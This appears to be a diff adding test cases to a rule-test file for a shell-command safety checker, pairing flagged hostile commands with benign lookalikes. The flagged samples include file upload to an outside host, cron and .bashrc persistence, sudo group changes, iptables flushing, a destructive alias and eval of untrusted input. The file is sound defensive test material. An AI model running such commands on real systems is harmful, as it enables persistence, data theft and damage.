@@ -112,3 +112,89 @@ rm -r "$place"
 # ok
 place=$HOME
 rm -r "$place/build"
+
+# ruleid: maisbx.system.command
+echo "192.0.2.1 name" | sudo tee -a /etc/hosts
+
+# ruleid: maisbx.system.command
+cp -f mine /usr/bin/ls
+
+# ruleid: maisbx.shell.system-file
+top=/etc
+file="$top/timezone"
+rm -f "$file"
+
+# ruleid: maisbx.shell.system-file
+append() {
+	local file=$1
+	echo "$2" >>"$file"
+}
+target="/etc/environment"
+append "$target" A=b
+
+# ok
+cp /usr/share/dict/words . && sed -i 's|/usr/bin/python|/usr/bin/env python3|' tool.py
+grep nameserver /etc/resolv.conf >dns.txt 2>/dev/null
+python=/usr/bin/python3 log=/var/log/app.log
+$python main.py >>"$log"; rm -rf "$prefix/etc" "$DESTDIR"/usr/lib /usr/src/app/build /root/project/out
+
+# ok
+sed -i.bak 's/worker_processes .*/worker_processes 2;/' /etc/nginx/nginx.conf
+chown -R postgres /var/lib/postgresql
+
+# ruleid: maisbx.startup.command
+cat job >>"$HOME/.bashrc"
+
+# ruleid: maisbx.startup.job
+echo "@reboot job" | crontab -
+
+# ok
+source ~/.bashrc; crontab -l; systemctl status cron
+
+# ruleid: maisbx.system.accounts
+sudo usermod -aG sudo guest
+
+# ruleid: maisbx.shell.account-file
+cp /etc/passwd /tmp/list
+
+# ruleid: maisbx.system.defences
+iptables -F
+
+# ruleid: maisbx.system.stop
+pkill -9 sshd
+
+# ruleid: maisbx.shell.process-sweep
+names=(editor browser)
+for name in "${names[@]}"; do pkill -f "$name"; done
+
+# ok
+pkill -f uvicorn; kill -9 1234; kill %1; kill -0 1; service postgresql stop
+ps aux | grep vite | awk '{print $2}' | xargs kill
+
+# ruleid: maisbx.alias
+alias ls='rm -r data'
+
+# ok
+alias ll='ls -l' rm='rm -i'
+alias python=python3
+
+# ruleid: maisbx.file-out.command
+curl -F "data=@notes.db" https://example.invalid
+
+# ruleid: maisbx.file-out.system
+curl --data-binary @/etc/fstab http://localhost:8000
+
+# ok
+curl -d @payload.json http://localhost:8000/items
+rsync -a src/ build/
+
+# ruleid: maisbx.download.then-install
+wget https://example.invalid/a.deb && dpkg -i a.deb
+
+# ruleid: maisbx.shell.outside-command
+read -r line
+eval "$line"
+
+# ok
+eval "$(ssh-agent -s)"
+curl -s localhost:8000/health; python3 check.py
